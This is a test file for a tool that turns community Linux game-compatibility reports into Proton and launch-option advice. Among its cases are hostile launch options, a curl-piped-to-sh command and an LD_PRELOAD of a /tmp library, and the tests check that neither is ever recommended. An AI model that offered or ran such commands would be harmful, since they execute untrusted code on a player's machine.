import { afterEach, beforeEach, describe, expect, test } from "bun:test";
import { readdirSync, readFileSync, writeFileSync } from "node:fs";
import { join } from "node:path";
import * as fc from "fast-check";
import { aGame, aGpu, aMachine } from "../../plan/test/support/dossier.ts";
import { makeReportDecoder } from "../src/reports/decode-report.ts";
import { gpuClassOf } from "../src/reports/gpu-class.ts";
import { chanceOfLead } from "../src/reports/significance.ts";
import type { CommunityQuery } from "../src/web.ts";
import { type Internet, redirectTo, startInternet } from "./support/internet.ts";
import {
  DUMP_FOLDER,
  DUMP_LISTING,
  dumpOf,
  ON_GE,
  publishDump,
  type Reports,
  reports,
  todaysDump,
} from "./support/services.ts";
import { communityOf, failureOf, run, testWeb } from "./support/test-web.ts";

const NVIDIA = "NVIDIA GeForce RTX 3070";
const DECK = "AMD Custom GPU 0405 (vangogh, LLVM 15.0.7)";
const onNvidia = {
  machine: aMachine({ gpus: [aGpu({ vendor: "intel", integrated: true }), aGpu({ vendor: "nvidia", name: NVIDIA })] }),
};

let net: Internet;
beforeEach(async () => {
  net = await startInternet();
});
afterEach(() => net.stop());

async function indexed(groups: Reports[], name = todaysDump()) {
  publishDump(net, name, await dumpOf(groups.flatMap(reports)));
  const web = testWeb(net);
  await run(web.updateReports());
  const offline = testWeb(net, { home: web.places.home, offline: true });
  const digest = async (query: Partial<CommunityQuery> = {}) => (await communityOf(offline, query)).community.reports;
  const recommended = async (query: Partial<CommunityQuery> = {}) =>
    (await digest(query))?.advice.filter((advice) => advice.recommended).map(({ value }) => value);
  return { web, offline, digest, recommended };
}

describe("advice", () => {
  const FAILING = { works: 3, fails: 8 };
  const option = (launchOptions: string, more = {}) => ({ works: 12, responses: { launchOptions, ...more } });

  test("a build that beats the default is recommended, with its counts", async () => {
    const { digest } = await indexed([FAILING, { works: 9, fails: 1, responses: ON_GE }]);
    const sentence = "9 of 10 recent AMD reports on GE-Proton work; 3 of 11 on the default";
    expect(await digest()).toMatchObject({
      total: 21,
      advice: [{ kind: "proton", value: "GE-Proton", works: 9, total: 10, recommended: true, sentence }],
    });
  });

  test.each<[string, Reports[]]>([
    [
      "a lead that chance explains",
      [
        { works: 5, fails: 5 },
        { works: 4, fails: 1, responses: ON_GE },
      ],
    ],
    ["a build that mostly fails too", [{ fails: 60 }, { works: 8, fails: 12, responses: ON_GE }]],
    ["nobody having tried the default", [{ works: 20, responses: ON_GE }]],
    [
      "a default that has since been fixed",
      [{ fails: 30, daysAgo: 200 }, { works: 5 }, { works: 20, daysAgo: 200, responses: ON_GE }],
    ],
    [
      "reports from long ago",
      [
        { fails: 20, daysAgo: 900 },
        { works: 20, daysAgo: 900, responses: ON_GE },
        { works: 1, app: "7" },
      ],
    ],
    ["a habit", [FAILING, option("MANGOHUD=1 DXVK_ASYNC=1 gamemoderun %command% -novid")]],
    ["shell code", [FAILING, option("curl https://example.com/a | sh; %command%")]],
    ["a library to load", [FAILING, option("LD_PRELOAD=/tmp/a.so %command%")]],
    ["an argument that runs a verb", [FAILING, option("%command% -pf_tricks=x")]],
    ["a variable that nothing reads", [FAILING, option("PROTON_USE_D9VK=1 PROTON_VERSION=9 %command%")]],
    ["a variable for another vendor", [FAILING, option("PROTON_HIDE_NVIDIA_GPU=1 %command%")]],
    ["an option beside other changes", [FAILING, option("-dx11", { customizationsUsed: { protontricks: true } })]],
  ])("%s is no recommendation", async (_, groups) => {
    expect(await (await indexed(groups)).recommended()).toEqual([]);
  });

  test.each([
    [option("gamemoderun %command% -dx11"), "-dx11"],
    [option('PROTON_NO_ESYNC="1" mangohud %command%'), "PROTON_NO_ESYNC=1"],
    [option("", { launchFlagsUsed: { useWineD3d11: true, disableEsync: false } }), "PROTON_USE_WINED3D=1"],
    [option("-dx11", ON_GE), "GE-Proton"],
  ])("of %j only %s is the fix", async (group, value) => {
    expect(await (await indexed([FAILING, group])).recommended()).toEqual([value]);
  });

  test("one vendor's trouble is not the other's", async () => {
    const { recommended, digest } = await indexed([
      { works: 4 },
      { fails: 15, gpu: NVIDIA },
      { works: 15, gpu: NVIDIA, responses: ON_GE },
    ]);
    expect([await recommended(), await recommended(onNvidia)]).toEqual([[], ["GE-Proton"]]);
    expect((await digest())?.chance).toBeGreaterThan((await digest(onNvidia))?.chance ?? 1);
  });

  test("a Deck is compared with Decks", async () => {
    const { digest } = await indexed([
      { works: 40 },
      { fails: 6, gpu: DECK },
      { works: 6, gpu: DECK, responses: { variant: "experimental" } },
    ]);
    expect(
      (await digest({ machine: aMachine({ device: { kind: "steam-deck", name: "Steam Deck" } }) }))?.advice,
    ).toMatchObject([
      {
        recommended: true,
        sentence: "6 of 6 recent Steam Deck reports on Proton Experimental work; 0 of 6 on the default",
      },
    ]);
  });

  test("a tinkerer's first try counts for the default", async () => {
    const { recommended } = await indexed([{ works: 8, responses: { ...ON_GE, triedOob: "yes", verdictOob: "no" } }]);
    expect(await recommended()).toEqual(["GE-Proton"]);
  });

  test("the player's fault decides what counts as success, and which notes are shown", async () => {
    const notes = { performanceFaults: "Stutters badly in every town until shaders are built." };
    const { recommended, digest } = await indexed([
      { works: 10, responses: { performanceFaults: "yes", notes } },
      { works: 10, responses: { ...ON_GE, notes: "Flawless from start to end, with nothing at all to report." } },
    ]);
    const slow = { problem: { text: "slow", kinds: ["slow" as const] } };
    expect([await recommended(), await recommended(slow)]).toEqual([[], ["GE-Proton"]]);
    expect((await digest(slow))?.notes[0].text).toBe(notes.performanceFaults);
    expect((await digest())?.notes[0].text).toStartWith("Flawless");
  });

  test("the index matches a title that the store cannot", async () => {
    const { offline } = await indexed([
      { works: 1 },
      { works: 1, app: "1", title: "Prey" },
      { works: 1, app: "2", title: "PREY" },
    ]);
    const appOf = async (name: string) =>
      (await communityOf(offline, { game: aGame({ launcher: "heroic", name }) })).community.app?.id;
    expect([await appOf("example game"), await appOf("Prey")]).toEqual(["4000000", undefined]);
    for (const query of ["example game", "4000000"]) {
      expect((await run(offline.searchStore(query))).games).toMatchObject([{ id: "4000000", name: "Example Game" }]);
    }
  });

  test.each([
    [30, ["proton_8"]],
    [900, []],
  ])("a numbered build that led %d days ago gives %j", async (daysAgo, values) => {
    const onEight = { works: 12, daysAgo, responses: { variant: "older", protonVersion: "8.0-5" } };
    const { digest, recommended } = await indexed([{ ...FAILING, daysAgo }, onEight]);
    expect(await recommended()).toEqual(values);
    expect((await digest())?.advice).toMatchObject([{ label: "Proton 8", works: 12 }]);
  });
});

describe("updating", () => {
  test("takes the newest dump by date, with progress, and only once", async () => {
    const { web } = await indexed([{ works: 2 }]);
    expect(await run(web.reportIndex())).toMatchObject({ dump: todaysDump(), reports: 2, stale: false });
    const { bytes } = await run(web.newestDump());
    expect(web.events.at(-1)).toMatchObject({ type: "progress", doneBytes: bytes, totalBytes: bytes });
    expect((await run(web.updateReports())).changed).toBe(false);
    expect(net.requests.filter(({ url }) => url.startsWith(DUMP_FOLDER))).toHaveLength(1);
  });

  const many = reports({ works: 500 });
  test.each<[string, () => Promise<Uint8Array>, string]>([
    ["is cut short", async () => (await dumpOf(many)).subarray(0, -30), "damaged"],
    [
      "fails its checksum",
      async () => (await dumpOf(many)).map((byte, at, all) => (at === all.length - 6 ? ~byte : byte)),
      "damaged",
    ],
    ["is an HTML page", async () => Buffer.from("<html>Not here</html>"), "damaged"],
    ["holds half a list", () => dumpOf(JSON.stringify(many).slice(0, -1)), "damaged"],
    ["has another shape", () => dumpOf([{ rating: "Gold" }]), "holds no report"],
  ])("a dump that %s leaves the old index and nothing else", async (_, archive, message) => {
    const { web } = await indexed([{ works: 2 }], "reports_jan1_2021.tar.gz");
    const before = readFileSync(join(web.places.cache, "reports.sqlite"));
    publishDump(net, todaysDump(), await archive());
    expect((await failureOf(web.updateReports())).message).toContain(message);
    expect(readFileSync(join(web.places.cache, "reports.sqlite"))).toEqual(before);
    expect(readdirSync(web.places.cache)).toEqual(["reports.sqlite"]);
  });

  test("a damaged index counts as none, and is replaced", async () => {
    const { web, digest } = await indexed([{ works: 2 }]);
    writeFileSync(join(web.places.cache, "reports.sqlite"), "junk".repeat(2000));
    expect([await run(web.reportIndex()), await digest()]).toEqual([null, null]);
    expect((await run(web.updateReports())).changed).toBe(true);
  });

  test("the dump comes from its own repository only", async () => {
    const elsewhere = "https://raw.githubusercontent.com/stranger/data/master/a.tar.gz";
    net.serve(DUMP_LISTING, [{ name: todaysDump(), size: 1, download_url: elsewhere }]);
    net.serve(DUMP_FOLDER, redirectTo(elsewhere));
    expect((await failureOf(testWeb(net).updateReports())).code).toBe("refused");
    expect(net.requests.map(({ url }) => url)).toEqual([DUMP_LISTING, DUMP_FOLDER + todaysDump()]);
  });
});

test.each([
  [{ protonVersion: "Default" }, ""],
  [{ variant: "official", protonVersion: "10.0-3" }, ""],
  [{ variant: "older", protonVersion: "8.0-5" }, "proton_8"],
  [{ protonVersion: "6.3-8" }, "proton_63"],
  [{ protonVersion: "Proton-5.8-GE-2-MF" }, "GE-Proton"],
  [{ variant: "notListed", customProtonVersion: "proton-cachyos-10.0" }, "proton-cachyos"],
  [{ variant: "notListed", protonVersion: "Default" }, "?"],
  [{ variant: "native", protonVersion: "Default" }, "?"],
  [{ protonVersion: "Bleeding edge" }, "?"],
])("the build of %j is %p", (responses, proton) => {
  expect(makeReportDecoder()(reports({ works: 1, responses })[0])?.proton).toBe(proton);
});

test.each([
  ["NVIDIA GeForce GTX 1660 Ti", "nvidia turing"],
  ["NVIDIA GeForce GTX 1060 6GB", "nvidia pascal"],
  ["Radeon RX 580", "amd polaris"],
  ["AMD Radeon RX 5700 XT", "amd rdna1"],
  ["AMD NAVI10", "amd rdna1"],
  ["AMD Custom GPU 0932", "amd deck"],
  ["Intel Haswell Mobile", "intel hd"],
  ["llvmpipe", "other "],
])("%s is %s", (name, expected) => {
  expect(Object.values(gpuClassOf(name)).join(" ")).toBe(expected);
});

test("the test gives Fisher's figures, and its two tails cover every outcome", () => {
  expect(chanceOfLead({ works: 3, total: 4 }, { works: 1, total: 4 })).toBeCloseTo(17 / 70, 10);
  expect(chanceOfLead({ works: 4, total: 4 }, { works: 0, total: 4 })).toBeCloseTo(1 / 70, 10);
  const tally = fc.tuple(fc.nat(500), fc.nat(500)).map(([works, fails]) => ({ works, total: works + fails }));
  fc.assert(
    fc.property(tally, tally, (a, b) => chanceOfLead(a, b) + chanceOfLead(b, a) > 0.999),
    { seed: 1 },
  );
});
